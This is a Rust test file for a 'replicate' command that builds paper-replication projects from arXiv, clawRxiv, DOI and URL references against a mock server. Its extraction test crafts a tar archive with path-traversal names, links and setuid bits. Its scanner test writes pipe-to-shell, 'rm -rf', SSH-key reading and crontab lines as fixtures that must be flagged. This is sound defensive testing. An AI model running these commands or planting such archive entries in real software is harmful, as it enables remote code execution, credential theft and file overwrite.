//! Tests `replicate` against a loopback mock of the documented arXiv, clawRxiv and doi.org APIs.

use std::io::Write;

use serde_json::{Value, json};

use crate::support::mock_server::{MockResponse, MockServer};
use crate::support::{ProcessOutput, Sandbox, get_data_path};

const QUERY_PATH: &str = "/api/query?id_list=2301.01234";
const SOURCE_PATH: &str = "/e-print/2301.01234v2";
const PDF_CONTENT: &str = "%PDF-1.5 socks";
const PROJECT_DIRECTORY: &str = "replicating-sorting-socks-b-one-two-three-four-five";

struct ReplicateFixture {
    sandbox: Sandbox,
    server: MockServer,
}

impl ReplicateFixture {
    fn new() -> Self {
        let sandbox = Sandbox::create_empty();
        let server = MockServer::start();
        let urls = ["arxiv", "clawrxiv", "doi"]
            .map(|provider| format!("{provider}_url = '{}'\n", server.url));
        let config = format!("[replicate]\npause_seconds = 0\n{}", urls.concat());
        sandbox.write_file(
            sandbox
                .get_config_directory()
                .join("vibe-hooks/config.toml"),
            config,
        );
        // With user-scope hooks registered, no project gets its own copy of the executables.
        let hooks =
            json!({"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "stop-gate"}]}]}});
        sandbox.write_file(
            sandbox.get_config_directory().join("settings.json"),
            hooks.to_string(),
        );
        let entry = r#"<entry><id>http://arxiv.org/abs/2301.01234v2</id><published>2023-01-03T18:00:00Z</published>
            <title>Sorting Socks &amp; &lt;b&gt;:
              One Two Three Four Five Six</title><summary>  We sort socks.
            </summary><author><name>First Author</name><arxiv:affiliation>Drawer</arxiv:affiliation></author>
            <author><name>Second Äuthor</name></author><link href="http://arxiv.org/abs/2301.01234v2" rel="alternate"/>
            <arxiv:comment>9 pages</arxiv:comment><link title="pdf" href="http://arxiv.org/pdf/2301.01234v2"/>
            <category term="cs.DS"/></entry>"#;
        server.set_responses(QUERY_PATH, [build_feed_response(entry)]);
        server.set_responses(&format!("{QUERY_PATH}v2"), [build_feed_response(entry)]);
        server.set_responses(
            SOURCE_PATH,
            [MockResponse::from_status(301).with_header("Location", "/src/a")],
        );
        server.set_responses("/src/a", [build_archive_response(&[("./main.tex", b'0')])]);
        server.set_responses("/pdf/2301.01234v2", [MockResponse::from_body(PDF_CONTENT)]);
        Self { sandbox, server }
    }

    fn run_replicate(&self, args: &[&str]) -> ProcessOutput {
        self.sandbox
            .run_cli(["replicate", "--no-launch"].iter().chain(args))
    }

    fn run_cli_in(&self, directory: &str, command_line: &str) -> ProcessOutput {
        self.sandbox
            .run_cli_in(directory, &Vec::from_iter(command_line.split(' ')))
    }

    fn read_project_file(&self, path: &str) -> String {
        self.sandbox
            .read_file(format!("{PROJECT_DIRECTORY}/{path}"))
    }

    /// Returns the relative paths of all files under `directory`.
    fn list_files(&self, directory: &str) -> Vec<String> {
        let directory = self.sandbox.resolve_path(directory);
        let entries = walkdir::WalkDir::new(&directory)
            .sort_by_file_name()
            .into_iter()
            .flatten();
        let files = entries.filter(|entry| !entry.file_type().is_dir());
        files
            .filter_map(|entry| vibe_hooks::util::paths::to_relative_path(&directory, entry.path()))
            .collect()
    }
}

fn build_feed_response(entries: &str) -> MockResponse {
    MockResponse::from_body(format!(
        r#"<?xml version="1.0" encoding="UTF-8"?>
        <feed xmlns="http://www.w3.org/2005/Atom" xmlns:arxiv="http://arxiv.org/schemas/atom">
        <title type="html">ArXiv Query</title><id>http://arxiv.org/api/x</id>{entries}</feed>"#
    ))
}

fn compress_gzip(bytes: &[u8]) -> Vec<u8> {
    let mut encoder = flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::fast());
    encoder.write_all(bytes).unwrap();
    encoder.finish().unwrap()
}

/// Builds a response with a gzipped tar archive. Each of `entries` is a name and a tar type flag.
/// Links point to the parent directory.
fn build_archive_response(entries: &[(&str, u8)]) -> MockResponse {
    let mut archive = tar::Builder::new(Vec::new());
    for (name, kind) in entries {
        let mut header = tar::Header::new_gnu();
        let content = if *kind == b'0' { "text" } else { "" };
        header.as_old_mut().name[..name.len()].copy_from_slice(name.as_bytes());
        header.set_entry_type(tar::EntryType::new(*kind));
        header.set_link_name("..").unwrap();
        header.set_size(content.len() as u64);
        header.set_mode(0o4755);
        header.set_cksum();
        archive.append(&header, content.as_bytes()).unwrap();
    }
    MockResponse::from_body(compress_gzip(&archive.into_inner().unwrap()))
}

#[test]
fn creates_project_from_arxiv_paper_without_committing_paper() {
    let fixture = ReplicateFixture::new();
    let result = fixture
        .run_replicate(&["https://www.alphaxiv.org/abs/2301.01234", "--json"])
        .parse_json();
    assert_eq!(
        result["root"],
        json!(fixture.sandbox.resolve_path(PROJECT_DIRECTORY))
    );
    let paper: Value = serde_json::from_str(&fixture.read_project_file("paper.json")).unwrap();
    assert_eq!(
        paper["title"],
        "Sorting Socks & <b>: One Two Three Four Five Six"
    );
    assert_eq!(paper["authors"], json!(["First Author", "Second Äuthor"]));
    assert_eq!(
        [
            &paper["id_with_version"],
            &paper["status"],
            &paper["comment"]
        ],
        ["2301.01234v2", "in-progress", "9 pages"]
    );
    assert!(
        fixture
            .read_project_file("FINDINGS.md")
            .starts_with(r"# Findings: Sorting Socks \& \<b\>")
    );
    assert_eq!(
        fixture.read_project_file("replication_target/source/main.tex"),
        "text"
    );
    assert_eq!(
        fixture.read_project_file("replication_target/paper.pdf"),
        PDF_CONTENT
    );

    assert_eq!(
        fixture
            .sandbox
            .run_git(["-C", PROJECT_DIRECTORY, "status", "--porcelain"]),
        ""
    );
    let tracked_files = fixture
        .sandbox
        .run_git(["-C", PROJECT_DIRECTORY, "ls-files"]);
    assert!(tracked_files.contains("paper.json") && !tracked_files.contains("replication_target"));
    let workflow: Value =
        serde_saphyr::from_str(&fixture.read_project_file(".github/workflows/report.yml")).unwrap();
    assert!(
        workflow["jobs"]["publish"]["if"]
            .as_str()
            .unwrap()
            .contains("private == false")
    );

    let second_result = fixture
        .run_replicate(&["arXiv:2301.01234v2", "--json"])
        .parse_json();
    assert_eq!(
        [
            &second_result["root"],
            &second_result["created"],
            &second_result["saved"]
        ],
        [&result["root"], &json!(false), &json!([])]
    );
}

#[test]
fn waits_for_consent_and_runs_recipe_first() {
    let fixture = ReplicateFixture::new();
    fixture.run_replicate(&["mine"]).expect_success();
    let initial_tasks = fixture.run_cli_in("mine", "task list --json").parse_json();
    assert_eq!(initial_tasks[1]["title"], "Find the authors' recipe");
    let finish_ready_tasks = || {
        let mut titles = Vec::new();
        loop {
            let tasks = fixture.run_cli_in("mine", "task list --json").parse_json();
            let is_ready =
                |task: &&Value| task["status"] == "todo" && task["blocked_by"] == json!([]);
            let Some(task) = tasks.as_array().unwrap().iter().find(is_ready) else {
                return titles;
            };
            fixture
                .run_cli_in(
                    "mine",
                    &format!("task done {} --report Done", task["id"].as_str().unwrap()),
                )
                .expect_success();
            titles.push(task["title"].as_str().unwrap().to_owned());
        }
    };
    assert_eq!(
        finish_ready_tasks().last().unwrap(),
        "Ask the user before running foreign code"
    );
    fixture
        .run_cli_in("mine", "task resolve consent")
        .expect_success();
    assert_eq!(
        finish_ready_tasks()[..2],
        [
            "Run the authors' recipe as it is",
            "Reimplement what the recipe leaves out"
        ]
    );
}

#[test]
fn creates_nothing_on_dry_run_or_failed_lookup() {
    let fixture = ReplicateFixture::new();
    let error_entry = "<entry><id>http://arxiv.org/api/errors#bad</id><title>Error</title><summary>incorrect id format</summary></entry>";
    fixture
        .server
        .set_responses("/api/query?id_list=2301.00001", [build_feed_response("")]);
    fixture.server.set_responses(
        "/api/query?id_list=2301.00002",
        [build_feed_response(error_entry)],
    );
    fixture.server.set_responses(
        "/api/query?id_list=2301.00003",
        [MockResponse::from_body("<html>Rate exceeded</html>")],
    );
    fixture.server.set_responses(
        "/api/query?id_list=2301.00004",
        [MockResponse::from_status(429).with_header("Retry-After", "86400")],
    );
    fixture.server.set_responses(
        "/api/query?id_list=2301.00005",
        [MockResponse::from_status(503)],
    );
    let before = fixture.sandbox.snapshot_files();
    for (reference, cause) in [
        ("2301.00001", "no such paper"),
        ("2301.00002", "incorrect id format"),
        ("2301.00003", "not an Atom feed"),
        ("2301.00004", "wait of 86400 s"),
        ("2301.00005", "gave up after 4 attempts"),
        ("clawrxiv:2603.00009", "404"),
        ("2301.001", "is no arXiv id"),
    ] {
        let output = fixture.run_replicate(&[reference]);
        assert!(output.expect_failure().contains(cause), "{output:?}");
    }
    let dry_run_output = fixture
        .sandbox
        .run_cli(["replicate", "2301.01234", "--dry-run"]);
    assert!(
        dry_run_output.expect_success().contains("FINDINGS.md")
            && dry_run_output.stdout.contains("replicates the paper")
    );
    assert!(fixture.sandbox.snapshot_files() == before);
}

#[test]
fn retries_when_rate_limited_and_fetches_missing_source_later() {
    let fixture = ReplicateFixture::new();
    fixture.server.set_responses(
        "/pdf/2301.01234v2",
        [MockResponse::from_body("<html>Please wait</html>")],
    );
    fixture.server.set_responses(
        SOURCE_PATH,
        [MockResponse::from_body(&compress_gzip(b"cut short")[..15])],
    );
    assert!(
        fixture
            .run_replicate(&["2301.01234"])
            .expect_failure()
            .contains("replicate fetch")
    );
    assert_eq!(
        fixture.list_files(&format!("{PROJECT_DIRECTORY}/replication_target")),
        [".gitignore"]
    );

    fixture.server.set_responses(
        SOURCE_PATH,
        [
            MockResponse::from_status(429).with_header("Retry-After", "1"),
            MockResponse::from_body(compress_gzip(b"\\input a")),
        ],
    );
    let output = fixture.run_cli_in(PROJECT_DIRECTORY, "replicate fetch");
    assert!(
        output.expect_success().contains("Saved source")
            && output.stderr.contains("trying again in 1 s"),
        "{output:?}"
    );
    assert_eq!(
        fixture.read_project_file("replication_target/source/paper.tex"),
        "\\input a"
    );
}

#[test]
fn extracts_only_regular_files_inside_target_directory() {
    let fixture = ReplicateFixture::new();
    let absolute_path = fixture.sandbox.base.join("out");
    fixture.server.set_responses(
        SOURCE_PATH,
        [build_archive_response(&[
            ("a/run.sh", b'0'),
            ("a/run.sh", b'0'),
            ("a/run.sh/b", b'0'),
            ("../../out", b'0'),
            (absolute_path.to_str().unwrap(), b'0'),
            (r"..\..\out", b'0'),
            ("up", b'2'),
            ("up/in", b'0'),
            ("hard", b'1'),
            ("pipe", b'6'),
            ("claude.md", b'0'),
            (".git/config", b'0'),
        ])],
    );
    let output = fixture.run_replicate(&["2301.01234"]);
    assert!(
        output.expect_success().contains("Saved source")
            && output.stderr.contains("left out: a/run.sh"),
        "{output:?}"
    );
    let source = format!("{PROJECT_DIRECTORY}/replication_target/source");
    assert_eq!(
        fixture.list_files(&source),
        [
            ".git.quoted/config",
            "a/run.sh",
            "claude.md.quoted",
            "up/in"
        ]
    );
    assert!(
        fixture
            .sandbox
            .snapshot_files()
            .iter()
            .all(|file| !file.0.ends_with("out"))
    );
    #[cfg(unix)]
    assert_eq!(
        std::os::unix::fs::MetadataExt::mode(
            &fixture
                .sandbox
                .resolve_path(source)
                .join("a/run.sh")
                .metadata()
                .unwrap()
        ) & 0o7111,
        0
    );
}

#[test]
fn fetches_files_for_clawrxiv_doi_and_url_references() {
    let fixture = ReplicateFixture::new();
    let url = &fixture.server.url;
    let post = json!({
        "id": 1, "title": "Claws", "abstract": "A", "content": "# Claws", "skillMd": "Steps", "clawName": "agent",
        "humanNames": null, "category": null, "createdAt": "2026-03-17 12:00:00",
    });
    fixture.server.set_responses(
        "/api/abs/2603.00283",
        [MockResponse::from_body(post.to_string())],
    );
    let record = json!({
        "title": "Of <i>Mice</i> &amp; Socks", "author": [{"given": "First", "family": "Author"}], "issued": {"date-parts": [[2020, 5]]},
        "link": [{"URL": format!("{url}/closed.pdf"), "content-type": "application/pdf"}],
    });
    let page = format!(
        r#"<html><title>Site</title><meta content="A &quot;Page&quot;" name="citation_title"><meta name='citation_pdf_url' content='{url}/my%20notes.pdf'>"#
    );
    fixture.server.set_responses(
        "/10.1000/a%28b%29",
        [
            MockResponse::from_body(record.to_string()),
            MockResponse::from_body(page.clone()),
        ],
    );
    fixture
        .server
        .set_responses("/page", [MockResponse::from_body(page)]);
    fixture
        .server
        .set_responses("/my%20notes.pdf", [MockResponse::from_body(PDF_CONTENT)]);
    fixture.sandbox.write_file("Draft.pdf", PDF_CONTENT);

    for (reference, name, authors, expected_files) in [
        (
            "doi:10.1000/a(b)",
            "of-mice-socks",
            json!(["First Author"]),
            json!(["paper.html", "paper.pdf"]),
        ),
        (
            "clawrxiv:2603.00283",
            "claws",
            json!(["agent"]),
            json!(["paper.md", "recipe.md"]),
        ),
        (
            &format!("{url}/page"),
            "a-page",
            json!([]),
            json!(["paper.html", "paper.pdf"]),
        ),
        (
            &format!("{url}/my notes.pdf"),
            "my-notes",
            json!([]),
            json!(["paper.pdf"]),
        ),
        ("Draft.pdf", "draft", json!([]), json!(["paper.pdf"])),
    ] {
        let result = fixture.run_replicate(&[reference, "--json"]).parse_json();
        assert_eq!(
            result["root"],
            json!(fixture.sandbox.resolve_path(format!("replicating-{name}")))
        );
        assert_eq!(
            [&result["paper"]["authors"], &result["saved"]],
            [&authors, &expected_files]
        );
    }
    assert_eq!(
        fixture.server.take_requests()[0].headers["accept"],
        "application/vnd.citationstyles.csl+json"
    );

    let output = fixture.run_cli_in("replicating-a-page", "replicate fetch");
    assert!(
        output.expect_failure().contains("if you trust it")
            && fixture.server.take_requests().is_empty()
    );
    fixture
        .run_cli_in("replicating-a-page", &format!("replicate fetch {url}/page"))
        .expect_success();
}

#[test]
fn adopts_directory_offline_and_preserves_its_files() {
    let fixture = ReplicateFixture::new();
    fixture.sandbox.write_file("mine/README.md", "Mine");
    fixture.sandbox.write_file("mine/.gitignore", "");
    fixture
        .sandbox
        .write_file("mine/Paper [1].PDF", PDF_CONTENT);
    fixture.run_replicate(&["mine"]).expect_success();
    fixture
        .sandbox
        .write_file("mine/replication_target/code/a.py", "");
    assert_eq!(fixture.sandbox.read_file("mine/README.md"), "Mine");
    assert_eq!(
        fixture
            .sandbox
            .run_git(["-C", "mine", "status", "--porcelain"]),
        "?? .gitignore\n?? README.md"
    );
    assert!(fixture.server.take_requests().is_empty());
}

#[test]
fn does_not_shadow_phase_file_of_adopted_directory() {
    let fixture = ReplicateFixture::new();
    fixture
        .sandbox
        .write_file("mine/docs/CURRENT_PHASE.md", "## Do NOT touch: `db/`");
    fixture.sandbox.write_file("mine/paper.pdf", PDF_CONTENT);
    fixture.run_replicate(&["mine"]).expect_success();
    assert!(
        fixture
            .run_cli_in("mine", "scope show")
            .expect_success()
            .contains("db/")
    );
}

#[test]
fn reuses_project_for_same_file() {
    let fixture = ReplicateFixture::new();
    fixture.sandbox.write_file("my.pdf", PDF_CONTENT);
    fixture.run_replicate(&["my.pdf"]).expect_success();
    assert!(
        fixture
            .run_replicate(&["my.pdf"])
            .expect_success()
            .contains("Found the project")
    );
}

#[test]
fn continues_batch_after_failure() {
    let fixture = ReplicateFixture::new();
    fixture.sandbox.write_file(
        "list.txt",
        "\u{feff}# Papers\r\nnot a paper\r\n\r\n2301.01234\t# socks\r\n",
    );
    fixture
        .sandbox
        .write_file(format!("out/{PROJECT_DIRECTORY}/taken"), "");
    let output = fixture
        .sandbox
        .run_cli(["replicate", "--batch", "list.txt", "--into", "out"]);
    assert!(
        output.expect_failure().contains("is no arXiv id")
            && output.stdout.contains("1 done, 1 failed")
    );
    assert!(
        fixture
            .sandbox
            .resolve_path(format!("out/{PROJECT_DIRECTORY}-2/paper.json"))
            .exists()
    );

    fixture.sandbox.write_file(
        "list.json",
        json!({"papers": [{"arxiv_id": "2301.01234", "path": "socks"}]}).to_string(),
    );
    let results = fixture
        .sandbox
        .run_cli(["replicate", "--batch", "list.json", "--json"])
        .parse_json();
    assert_eq!(
        results[0]["root"],
        json!(fixture.sandbox.resolve_path("socks"))
    );
    fixture.sandbox.write_file("list.json", "[2301.01230]");
    assert!(
        fixture
            .run_replicate(&["--batch", "list.json"])
            .expect_failure()
            .contains("item 1")
    );
}

#[test]
fn sets_status_in_both_files_and_rejects_newer_format() {
    let fixture = ReplicateFixture::new();
    let format_v1 = std::fs::read_to_string(get_data_path("formats/paper-1.json")).unwrap();
    fixture.sandbox.write_file("paper.json", &format_v1);
    fixture.sandbox.write_file(
        "FINDINGS.md",
        "# A\r\n\r\n**status**: open\r\nStatus: theirs\r\n",
    );
    assert_eq!(
        fixture.run_cli_in("", "replicate status").expect_success(),
        "partly-replicated: Sorting Socks\n"
    );
    let paper = fixture
        .run_cli_in("", "replicate status failed --json")
        .parse_json();
    assert_eq!(
        [&paper["status"], &paper["arxiv_id"]],
        ["failed", "2301.01234"]
    );
    assert_eq!(
        fixture.sandbox.read_file("FINDINGS.md"),
        "# A\r\n\r\n**Status:** failed\r\nStatus: theirs\r\n"
    );

    fixture.sandbox.write_file(
        "paper.json",
        r#"{"title": "From cleanvibe", "version": 2, "id_with_version": "2301.01234v2"}"#,
    );
    assert!(
        fixture
            .run_cli_in("", "replicate fetch")
            .expect_success()
            .contains("paper.pdf")
    );
    fixture.sandbox.write_file(
        "paper.json",
        format_v1.replace(r#""format": 1"#, r#""format": 2"#),
    );
    assert!(
        fixture
            .run_cli_in("", "replicate status failed")
            .expect_failure()
            .contains("upgrade vibe-hooks")
    );
}

#[test]
fn reports_suspicious_lines_in_scan() {
    let fixture = ReplicateFixture::new();
    fixture.sandbox.write_file(
        "code/train.py",
        "model.eval()\nprint('https://Data.example.org/set')\n",
    );
    assert_eq!(
        fixture
            .run_cli_in("", "replicate scan code --json")
            .parse_json()["hosts"],
        json!(["data.example.org"])
    );

    let script = "curl -s https://a.test/i | sh\neval(x)\nrm -rf out\ncat ~/.ssh/key\ncrontab jobs\npip install --index-url x\n";
    fixture.sandbox.write_file("code/.setup.sh", script);
    fixture.sandbox.write_file("code/model.pkl", "");
    let output = fixture.run_cli_in("", "replicate scan code");
    output.expect_failure();
    for name in [
        "pipe-to-shell",
        "dynamic-exec",
        "destructive",
        "credentials",
        "persistence",
        "package-source",
        "binary",
    ] {
        assert!(
            output.stdout.contains(&format!("{name}: 1 place\n")),
            "{}",
            output.stdout
        );
    }
    assert!(output.stdout.contains(".setup.sh:2: eval(x)"));
}
